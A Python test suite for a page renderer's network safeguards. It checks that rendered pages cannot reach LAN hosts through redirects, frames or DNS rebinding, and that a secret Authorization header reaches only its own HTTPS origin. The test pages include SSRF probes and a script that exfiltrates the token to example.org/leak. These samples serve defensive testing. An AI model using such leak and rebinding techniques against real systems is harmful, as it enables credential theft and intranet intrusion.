"""Which requests of a real rendered page get allow_hosts, a secret header, and past the host lists."""

import json

import pytest

from testnet import ORIGIN, ROUTER, forwarders
from testnet.http import Reply, redirect

TOKEN = "Bearer s3cret-token"
LAN = f"http://{ROUTER}"


def asking(*urls):
    return f"<p>Page</p><script>for (const url of {json.dumps(urls)}) fetch(url, {{mode: 'no-cors'}})</script>"


def paths(server):
    return {request.path for request in server.requests}


async def test_a_public_page_gets_no_use_of_allow_hosts(net, render):
    net.origin.routes["/away"] = redirect(f"{LAN}/redirected")
    page = await render(
        asking(f"{LAN}/literal", "http://lan.example.com/name", "/away")
        + f'<iframe src="{LAN}/frame"></iframe><script>onload = () => location = "{LAN}/top"</script>',
        "http://example.com/",
        allow_hosts=[ROUTER, "lan.example.com"],
    )
    assert net.canary.connections == 0
    assert page.rendered and page.final_url == "http://example.com/"
    assert "5 of its requests got refused" in page.notes[0]


async def test_nor_does_one_whose_name_turns_private(net, render):
    net.dns.records["example.com"] = lambda *_: [ROUTER if net.origin.requests else ORIGIN]
    script = "<script>setInterval(() => fetch('/again?' + Math.random()), 400)</script>"
    page = await render(f"<p>Loading</p>{script}", "http://example.com/", allow_hosts=[ROUTER], timeout=8)
    assert "got refused" in page.notes[0]
    assert net.canary.connections == 0


async def test_nor_does_an_allowed_page_that_may_be_public(net, render):
    with forwarders.mihomo():
        page = await render(asking("/own", f"{LAN}/"), "http://example.com/", allow_hosts=["example.com", ROUTER])
    assert page.assurance == "allowed" and "/own" in paths(net.origin)
    assert net.canary.connections == 0


async def test_an_intranet_page_reaches_allowed_hosts_but_its_public_frame_does_not(net, render):
    net.origin.routes |= {
        "/public": Reply(asking(f"{LAN}/from-public-frame") + f'<iframe src="{LAN}/in-public-frame"></iframe>'),
        "/away": redirect(f"{LAN}/by-public-redirect"),
    }
    net.canary.routes |= {
        "/": Reply(
            asking(
                "/own", "http://lan.example.com:8080/sibling", "http://127.0.0.1/unlisted", "http://example.org/away"
            )
            + '<iframe src="/frame"></iframe><iframe src="http://example.org/public"></iframe>'
        ),
        "/frame": Reply(asking("/from-own-frame")),
    }
    page = await render("", f"{LAN}/", allow_hosts=[ROUTER])
    assert paths(net.canary) == {"/", "/own", "/sibling", "/frame", "/from-own-frame"}
    assert paths(net.origin) == {"/public", "/away"}
    assert page.assurance == "allowed"


async def test_the_lists_and_the_redirect_policy_apply(net, render):
    leaves = "<script>onload = () => location = 'https://www.example.com/left'</script>"
    page = await render(asking("https://example.org/") + leaves, block_hosts=["example.org"], redirects="same-origin")
    assert {request.host for request in net.origin.requests} == {"example.com"}
    assert page.content == "Page" and "2 of its requests got refused" in page.notes[0]


async def test_the_assurance_is_the_weakest_of_all_requests(net, render):
    net.doh.records["example.org"] = "SERVFAIL"
    with forwarders.mihomo():
        page = await render(asking("https://example.org/data"))
    assert page.assurance == "certificate"


class TestASecret:
    @pytest.fixture
    def settings(self, monkeypatch):
        monkeypatch.setenv("WIKI_TOKEN", TOKEN)
        monkeypatch.setenv("OTHER_TOKEN", TOKEN)
        hosts = {"example.com": "WIKI_TOKEN", "www.example.com": "OTHER_TOKEN"}
        return {
            "secret_headers": [{"host": host, "header": "Authorization", "env": env} for host, env in hosts.items()]
        }

    @staticmethod
    def carriers(net):
        return {each.host + each.path for each in net.origin.requests if "s3cret" in f"{each.headers} {each.target}"}

    async def test_goes_only_from_the_named_origin_to_itself(self, net, render, settings):
        home = "https://example.com"
        net.origin.routes |= {
            "/out": redirect("https://example.org/back"),
            "/back": redirect(f"{home}/returned"),
            "/moved": redirect("/arrived"),
            "/own-frame": Reply(asking("/from-own-frame")),
            "/foreign": Reply(asking(f"{home}/from-foreign") + f'<iframe src="{home}/in-foreign"></iframe>'),
            "/echo": lambda request: Reply(request.headers["authorization"], headers={"x-seen": TOKEN}),
            "/tell": redirect("https://example.org/told?s3cret-token"),
        }
        others = ["https://example.org/other", "https://www.example.com/listed", f"{home}:8443/port"]
        page = await render(
            asking("/api", "/out", "/moved", "/tell", *others)
            + '<iframe src="/own-frame"></iframe><iframe src="https://www.example.com/foreign"></iframe><script>'
            "fetch('/echo').then(async (r) => await r.text() + r.headers.get('x-seen')).then((text) => {"
            "document.body.append(text); fetch('https://example.org/leak?' + text)})</script>",
            format="raw",
            **settings,
        )
        own = ("/", "/api", "/out", "/moved", "/arrived", "/own-frame", "/from-own-frame", "/echo", "/tell")
        assert self.carriers(net) == {f"example.com{path}" for path in own}
        elsewhere = {"/other", "/listed", "/port", "/returned", "/from-foreign", "/in-foreign", "/leak", "/told"}
        assert paths(net.origin) >= elsewhere
        assert page.rendered and "s3cret" not in repr(page)

    async def test_is_not_sent_for_a_page_that_another_origin_led_to(self, net, render, settings):
        net.origin.routes |= {"/back": redirect("https://example.com/app"), "/app": Reply(asking("/api"))}
        await render(redirect("https://example.org/back"), **settings)
        assert self.carriers(net) == {"example.com/"} and "/api" in paths(net.origin)

    async def test_is_not_sent_over_plain_http(self, net, render, settings):
        await render(asking("/api", "https://example.com/secure"), "http://example.com/", **settings)
        assert self.carriers(net) == set() and paths(net.origin) >= {"/api", "/secure"}
